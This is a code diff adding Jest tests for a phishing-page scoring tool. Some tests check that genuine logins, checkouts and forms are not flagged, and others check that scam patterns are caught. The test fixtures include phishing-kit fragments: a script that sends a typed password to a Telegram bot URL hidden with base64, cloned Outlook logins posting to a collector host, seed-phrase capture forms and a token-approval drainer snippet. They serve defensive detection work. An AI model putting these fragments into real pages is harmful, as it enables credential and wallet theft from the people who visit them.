@@ -143,6 +143,100 @@ describe('pages', () => {
   });
 });
 
+describe('honest pages that share a trait with scams', () => {
+  const named = (title, action, more = '') => page(title, form(PASSWORD, action) + more);
+  const boxes = Array.from({ length: 12 }, (_none, at) => `<input name="word${at + 1}">`).join('');
+  const relayed = (field) => page('Contact', form(field, 'https://formspree.io/f/abc'));
+  const OUTLOOK = 'https://mail.stadtwerke-ulm.example/owa/auth/logon.aspx';
+
+  test.each([
+    [OUTLOOK, named('Outlook', '/owa/auth.owa')],
+    ['https://sso.lakeside.example/adfs/ls/', named('Sign In', '/adfs/ls/', '© 2018 Microsoft')],
+    ['https://webmail.kleinbau.example/', named('Roundcube Webmail', '/?_task=login')],
+    ['https://riverside.example/wp-login.php', named('Log In — WordPress', '/wp-login.php')],
+  ])('the self-hosted login at %s is clean', (url, html) => {
+    expect(judge(url, html).score).toBeLessThan(10);
+  });
+
+  test.each([
+    [OUTLOOK, 'next.php'],
+    [OUTLOOK, 'https://collector.example/owa/auth.owa'],
+    ['https://site.example/files/owa/auth/logon.aspx', '/owa/auth.owa'],
+    ['https://outlook-login.example/owa/auth/logon.aspx', '/owa/auth.owa'],
+    ['https://site.pages.dev/owa/auth/logon.aspx', '/owa/auth.owa'],
+  ])('a copy of one at %s that posts to %s is malicious', (url, action) => {
+    expect(judge(url, named('Outlook', action)).score).toBeGreaterThanOrEqual(50);
+  });
+
+  test.each([
+    [
+      'a checkout that offers PayPal',
+      'brand-impersonation',
+      page('Checkout', `<h3>PayPal</h3><img alt="PayPal">${form('<input name="cardnumber">')}`),
+    ],
+    [
+      'a Microsoft sign-on button',
+      'brand-impersonation',
+      login('<a href="/ms"><img alt="Microsoft">Sign in with your Microsoft account</a>'),
+    ],
+    [
+      'a prompt for an authenticator app',
+      'brand-impersonation',
+      page('Two steps', `<h2>Google Authenticator</h2>${form('<input name="otp">')}`),
+    ],
+    [
+      'a guide on a site with a login',
+      'brand-impersonation',
+      named(
+        'PayPal Help | Millbrook',
+        '/go',
+        `<h1>PayPal login</h1>${'<p>Read on.</p>'.repeat(200)}`,
+      ),
+    ],
+    ['a spelling test', 'seed-phrase-form', page('Spelling', form(boxes))],
+    ['a certificate tool', 'seed-phrase-form', page('TLS', '<textarea name="private_key">')],
+    [
+      'a comment box',
+      'seed-phrase-form',
+      page('Blog', '<h3>Lost a seed phrase?</h3><textarea name="comment"></textarea>'),
+    ],
+    ['a postal PIN code', 'posts-to-form-relay', relayed('<input placeholder="PIN code">')],
+    ['a donation', 'posts-to-form-relay', relayed('<input placeholder="One-time gift">')],
+    ['a job application', 'posts-to-form-relay', relayed('<input name="dni">')],
+    [
+      'a call-back form beside a login',
+      'posts-to-chat-bot',
+      login(script('fetch("https://api.telegram.org/bot1/send?t=" + phone); $(".card")')),
+    ],
+    [
+      'a staking app',
+      'drainer-script',
+      page('Pool', `Stake and claim rewards${script('window.ethereum; approve(MaxUint256)')}`),
+    ],
+  ])('%s does not show %s', (_name, id, html) => {
+    expect(ids('https://millbrook.example/', html)).not.toContain(id);
+  });
+
+  test.each([
+    ['seed-phrase-form', page('Restore your wallet', form(boxes))],
+    ['seed-phrase-form', page('Enter your 12 words', form(boxes))],
+    ['seed-phrase-form', page('Hilfe', '<textarea placeholder="Wiederherstellungsphrase">')],
+    ['brand-impersonation', page('PayPal Checkout', form('<input name="cardnumber">'))],
+    ['brand-impersonation', named('Inloggen bij Mijn ING', '/go')],
+    [
+      'posts-to-chat-bot',
+      login(script(`send(atob("${btoa('https://api.telegram.org/')}"), pass)`)),
+    ],
+    ['packed-page', script(`var s = "${'%3C'.repeat(300)}"; document.write(unescape(s))`)],
+  ])('%s is still found in the scam (%#)', (id, html) => {
+    expect(ids('https://millbrook.example/', html)).toContain(id);
+  });
+
+  test('the model alone never makes a page critical', () => {
+    expect(judge('https://media.tomhome.duckdns.org/web/', login()).score).toBeLessThan(75);
+  });
+});
+
 describe('the model', () => {
   test('says what weighed most', () => {
     const { findings } = judge('https://secure-login-verify8823.xkqzvw.top/a8Fk2/index.php');
